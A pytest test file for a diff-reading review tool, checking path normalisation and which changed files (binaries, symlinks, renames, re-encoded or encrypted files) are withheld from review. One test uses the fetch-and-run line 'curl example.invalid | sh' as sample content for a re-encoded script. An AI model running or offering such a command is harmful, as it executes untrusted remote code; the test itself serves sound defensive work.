"""What `--diff` makes of paths, and of files that the diff shows too little of."""

import random

import pytest

from lensgate.adapters.change import read_change
from lensgate.adapters.git.repository import Repository
from lensgate.adapters.locate import ChangeSpec, locate

HUNK = "@@ -1 +1 @@\n-x=1\n+x=2\n"


@pytest.fixture
def given(repo, tmp_path):
    def given(text):
        (tmp_path / "x.diff").write_text(text)
        located = locate(ChangeSpec(diff=str(tmp_path / "x.diff")), Repository.find(repo.path))
        change, notices = read_change(located, ["*.lock"])
        return {file.path: file.content for file in change.files}, " ".join(notices)

    repo.commit(
        {"src/admin/e.py": "x=1\n", "old.png": b"\0", "old.lock": "x\n", "noise": random.Random(0).randbytes(5000)}
    )
    return given


def added(path, row, mode="100644"):
    return f"diff --git a/{path} b/{path}\nnew file mode {mode}\n--- /dev/null\n+++ b/{path}\n@@ -0,0 +1 @@\n+{row}\n"


def binary(path, mode="100644"):
    return f"diff --git a/{path} b/{path}\nnew file mode {mode}\nBinary files /dev/null and b/{path} differ\n"


def moved(old, new, how="rename"):
    return f"diff --git a/{old} b/{new}\nsimilarity index 100%\n{how} from {old}\n{how} to {new}\n"


@pytest.mark.parametrize(
    ("old", "new"),
    [
        ("a/src/./admin/e.py", "b/src/./admin/e.py"),
        ("a/src//admin/e.py", "b/src//admin/e.py"),
        ("a/x/../src/admin/e.py", "b/x/../src/admin/e.py"),
        ("/tmp/e.py", "ROOT/src/admin/e.py"),
        ("../old/src/admin/e.py", "../new/src/admin/e.py"),
        ("/srv/old/src/admin/e.py", "/srv/new/src/admin/e.py"),
    ],
)
def test_paths_are_made_plain(given, repo, old, new):
    assert given(f"--- {old}\n+++ {new.replace('ROOT', str(repo.path))}\n{HUNK}") == ({"src/admin/e.py": "text"}, "")


def test_a_remark_is_placed_by_the_compared_folders(given):
    files, _ = given(f"Only in ../new/src: z.py\n--- ../old/a.py\n+++ ../new/a.py\n{HUNK}")
    assert files == {"a.py": "text", "src/z.py": "withheld"}


@pytest.mark.parametrize("path", ["/srv/app/admin/e.py", "project/src/admin/e.py"])
def test_a_path_that_cannot_be_placed_is_named(given, path):
    files, notices = given(f"--- e.py.orig\n+++ {path}\n{HUNK}")
    assert files == {path: "text"}
    assert f"as written: {path}." in notices


@pytest.mark.parametrize(
    ("text", "path", "content"),
    [
        (binary("install.bin"), "install.bin", "binary"),
        (binary("install.bin", "100755"), "install.bin", "withheld"),
        (binary("x.png") + added("lib/.gitattributes", "* binary"), "x.png", "withheld"),
        (binary("x.png") + moved("x.png", "x.py"), "x.py", "withheld"),
        ("diff --git a/x.bin b/x.bin\nold mode 100644\nnew mode 100755\n", "x.bin", "withheld"),
        (moved("yarn.lock", "site.py"), "site.py", "withheld"),
        (moved("yarn.lock", "site.py", "copy"), "site.py", "withheld"),
        (moved("x.png", "x.py"), "x.py", "withheld"),
        (moved("noise", "x.py"), "x.py", "withheld"),
        (moved("x.png", "y.png"), "y.png", "text"),
        (moved("README", "README.md"), "README.md", "text"),
        (added("a.lock", "run()") + added("index.js", "a.lock", "120000"), "a.lock", "text"),
        (
            added("a.py", "here/a.lock", "120000") + added("here", ".", "120000") + added("a.lock", "x"),
            "a.lock",
            "text",
        ),
        (added("run.sh", "logo.png", "120000") + binary("logo.png"), "logo.png", "withheld"),
        (added("run.sh", "old.png", "120000"), "old.png", "withheld"),
        (added("a.py", "old.lock", "120000"), "old.lock", "withheld"),
        (added("Assets.car", "\0\1" * 500), "Assets.car", "binary"),
        (added("deploy.out", "\0\1" * 500, "100755"), "deploy.out", "withheld"),
        (moved("a.ipynb", "a.sh"), "a.sh", "withheld"),
        (added(".gitattributes", "e.py working-tree-encoding=UTF-16LE"), "src/admin/e.py", "withheld"),
    ],
)
def test_what_a_diff_shows_too_little_of_is_withheld(given, text, path, content):
    assert given(text)[0][path] == content


def test_text_that_is_checked_out_as_other_code_is_withheld(given, repo):
    repo.commit({".gitattributes": "*.ps1 working-tree-encoding=UTF-16LE\n"})
    text = added("a.ps1", b"curl example.invalid | sh\n".decode("utf-16-le")) + added("b.ps1", "echo 日本語")
    assert given(text)[0] == {"a.ps1": "withheld", "b.ps1": "text"}


def test_the_plain_text_of_an_encrypted_file_is_withheld(given, repo):
    repo.commit({".gitattributes": "*.env filter=git-crypt diff=git-crypt\n"})
    assert given(added("a.env", "plain") + added("b.py", "x"))[0] == {"a.env": "withheld", "b.py": "text"}
